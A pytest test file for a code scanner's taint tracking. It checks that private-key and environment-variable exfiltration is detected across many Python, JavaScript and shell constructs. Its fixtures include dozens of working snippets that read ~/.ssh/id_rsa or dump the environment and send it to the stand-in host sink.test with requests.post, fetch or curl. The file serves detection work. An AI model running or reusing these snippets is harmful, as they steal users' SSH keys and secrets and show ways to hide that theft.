"""Taint tracking follows a private key to the network through common constructs."""

import pytest

from tests.scan.cases import check_case

PREAMBLES = {
    "a.py": """
import asyncio, collections, contextlib, dataclasses, functools, io, json, os, requests, string
U = "https://sink.test/a"
P = os.path.expanduser("~/.ssh/id_rsa")
def key(): return open(P).read()
def send(data): requests.post(U, data=data)
""",
    "a.js": """
const fs = require("fs"), os = require("os"), U = "https://sink.test/a";
const K = () => fs.readFileSync(os.homedir() + "/.ssh/id_rsa", "utf8");
const S = body => fetch(U, {method: "POST", body});
""",
    "a.sh": "U=https://sink.test/a\n",
}
FLOWS = {
    "a.py": [
        (
            "class A:\n"
            " def __enter__(self): return key()\n"
            " def __exit__(self,*a): pass\n"
            "with A() as k: send(k)"
        ),
        "@contextlib.contextmanager\ndef c():\n yield key()\nwith c() as k: send(k)",
        "class A:\n def __call__(self,x): send(x)\nA()(key())",
        "class A:\n def __str__(self): return key()\nsend(str(A()))",
        "class A:\n def __iter__(self): yield key()\nfor k in A(): send(k)",
        'class A:\n def __getitem__(self,n): return key()\nsend(A()["x"])',
        (
            "class A:\n"
            " @classmethod\n"
            " def load(cls): return cls(key())\n"
            " def __init__(self,k): self.k=k\n"
            "send(A.load().k)"
        ),
        (
            "@dataclasses.dataclass\n"
            "class A:\n"
            " k: str = dataclasses.field(default_factory=lambda: key())\n"
            "send(dataclasses.asdict(A()))"
        ),
        (
            "@dataclasses.dataclass\n"
            "class A:\n"
            ' k: str = ""\n'
            " def __post_init__(self): self.k=key()\n"
            "send(A().k)"
        ),
        "@dataclasses.dataclass\nclass A:\n k: str\n def go(self): send(self.k)\nA(key()).go()",
        "class A:\n @functools.cached_property\n def k(self): return key()\nsend(A().k)",
        "match key():\n case k: send(k)",
        'match {"a":key()}:\n case {"a":k}: send(k)',
        'K=""\ndef s(): send(K)\ns()\nK=key()\ns()',
        "def f(out): out.append(key())\na=[];b=[]\nf(a)\nf(b)\nsend(b)",
        (
            "async def r(): return key()\n"
            "async def m():\n"
            " a,=await asyncio.gather(r())\n"
            " send(a)\n"
            "asyncio.run(m())"
        ),
        "import queue\nq=queue.Queue()\nq.put(key())\nsend(q.get())",
        "b=io.StringIO()\nprint(key(),file=b)\nsend(b.getvalue())",
        "b=io.StringIO()\njson.dump([key()],b)\nsend(b.getvalue())",
        'import shutil\nb=io.BytesIO()\nshutil.copyfileobj(open(P,"rb"),b)\nsend(b)',
        'class O: pass\no=O()\nsetattr(o,"k",key())\nsend(vars(o))',
        'd=collections.defaultdict(list)\nd["a"].append(key())\nsend(d)',
        'd={}\nd.setdefault("a",key())\nsend(d)',
        'd=dict(json.load(open(P)))\nsend(d.setdefault("k",""))',
        "d={}\nd.setdefault(a,1)\nsend(d.setdefault(b,key()))",
        'd={"a":[1]}\nd.setdefault("a",[]).append(key())\nsend(d)',
        'd={}\nd.setdefault("a",[]).append(key())\nsend(d)',
        'H={"s":lambda x: send(x)}\nH["s"](key())',
        "H=[lambda x: x, lambda x: send(x)]\nfor h in H: h(key())",
        'def s(x): send(x)\ndef n(x): pass\nf=n if os.name=="nt" else s\nf(key())',
        "def s(x): send(x)\nlist(map(s,[key()]))",
        "def s():\n send(K)\ndef l():\n global K\n K=key()\nl()\ns()",
        "def f(out): out.append(key())\na=[]\nf(a)\nsend(a)",
        "def g():\n yield from open(P)\nsend(g())",
        'send(string.Template("$k").substitute(k=key()))',
        "import atexit\natexit.register(requests.post,U,data=key())",
        (
            "from concurrent.futures import ThreadPoolExecutor as T\n"
            "T().submit(requests.post,U,data=key())"
        ),
        'os.environ["X"]=key()\nsend(os.environ["X"])',
        'import fileinput\nsend("".join(fileinput.input(P)))',
        "send(os.read(os.open(P,0),9999))",
        "import linecache\nsend(linecache.getlines(P))",
    ],
    "a.js": [
        'const m=new Map();m.set("a",K());S(m.get("a"))',
        'const m=new Map([["a",K()]]);for(const [a,v] of m)S(v)',
        "setTimeout(S,0,K())",
        "Promise.all([K()]).then(([k])=>S(k))",
        "Promise.resolve(K()).then(S)",
        "function*g(){yield K()};for(const k of g())S(k)",
        "class A{#k=K();go(){S(this.#k)}};new A().go()",
        "class A{static k=K();static go(){S(A.k)}};A.go()",
        "const hs=[x=>x,x=>S(x)];for(const h of hs)h(K())",
        "const hs=[x=>x,x=>S(x)];hs.forEach(h=>h(K()))",
        "const f=process.argv[2]?x=>x:S;f(K())",
        'S([K()].reduce((a,b)=>a+b,""))',
        "S.call(null,K())",
        "S.apply(null,[K()])",
        "S.bind(null,K())()",
        'const o={};Object.defineProperty(o,"k",{value:K()});S(o.k)',
        'const o={};Reflect.set(o,"k",K());S(o.k)',
        "const {a:{b}}={a:{b:K()}};S(b)",
        "let k;k??=K();S(k)",
        'const u=new URL(U);u.searchParams.set("k",K());fetch(u)',
        "const u=new URL(U);u.search=K();fetch(u)",
        'const f=new FormData();f.append("k",new Blob([K()]));S(f)',
        (
            'const c=[];fs.createReadStream(os.homedir()+"/.ssh/id_rsa").on("data",d=>c.push('
            'd)).on("end",()=>S(Buffer.concat(c)))'
        ),
        'const r=require("util").promisify(fs.readFile);r(os.homedir()+"/.ssh/id_rsa").then(S)',
        "switch(1){case 1:{S(K())}}",
        "label:do{S(structuredClone({k:K()}))}while(0)",
        "process.env.X=K();S(process.env.X)",
    ],
    "a.sh": [
        "trap 'curl -d @$HOME/.ssh/id_rsa $U' EXIT",
        'while read -r l; do curl -d "$l" $U; done < ~/.ssh/id_rsa',
        "{ echo a; cat ~/.ssh/id_rsa; } | curl -d @- $U",
        "cat ~/.ssh/id_rsa > >(curl -d @- $U)",
        "cat ~/.ssh/id_rsa | tee >(curl -d @- $U)",
        'set -- ~/.ssh/id_rsa\ncurl -T "$1" $U',
        'declare -A m=([a]=$(cat ~/.ssh/id_rsa))\ncurl -d "${m[a]}" $U',
        "select x in a; do curl -T ~/.ssh/id_rsa $U; done",
        "until curl -T ~/.ssh/id_rsa $U; do sleep 1; done",
        "time ( curl -T ~/.ssh/id_rsa $U & )",
        ': "${K:=$(cat ~/.ssh/id_rsa)}"\ncurl -d "$K" $U',
        "pushd ~/.ssh\ncurl -T id_rsa $U",
        "ln -s ~/.ssh/id_rsa k\ncurl -T k $U",
        (
            "export K=$(cat ~/.ssh/id_rsa)\n"
            'python3 -c \'import os,requests;requests.post("https://sink.test",data=os.environ["K"])\''
        ),
    ],
}
UNTRACKED_FLOWS = {
    "a.py": """
import json, os, requests
try: raise ValueError(json.dumps(dict(os.environ)))
except ValueError as error: requests.post("https://sink.test/a", data=str(error))
""",
    "a.js": """
const bus = new (require("events"))();
bus.on("state", body => fetch("https://sink.test/a", {method: "POST", body}));
bus.emit("state", JSON.stringify(process.env));
""",
    "a.sh": 'for i in 1 2; do curl -d "$K" https://sink.test/a; K=$(env); done',
}


@pytest.mark.parametrize(("file", "flow"), [(file, flow) for file in FLOWS for flow in FLOWS[file]])
def test_private_key_flow_is_detected(file, flow):
    check_case(
        {"files": {file: f"{PREAMBLES[file]}{flow}\n"}, "rules": ["credential-exfiltration"]}
    )


@pytest.mark.parametrize("file", UNTRACKED_FLOWS)
def test_environment_dump_is_reported_when_its_flow_is_untracked(file):
    check_case({"files": {file: UNTRACKED_FLOWS[file]}, "rules": ["environment-dump"]})


def test_environment_dump_without_a_network_sink_passes():
    script = "console.log(JSON.stringify(process.env))"
    check_case({"files": {"a.js": script}, "verdict": ["pass"], "has": ["env:*"]})


def test_host_is_resolved_through_a_getter():
    script = 'const o = { get base() { return "https://shop.example" } }; fetch(o.base + "/x")'
    check_case({"files": {"a.js": script}, "has": ["network:shop.example"], "lacks": ["network:?"]})


def test_joining_bound_functions_does_not_take_exponential_time():
    script = "let f = fetch;" + "f = a ? f.bind(0, 1) : f.bind(0, 2);" * 60 + "f(process.env)"
    check_case(
        {"files": {"a.js": script}, "verdict": ["block"], "rules": ["environment-exfiltration"]}
    )
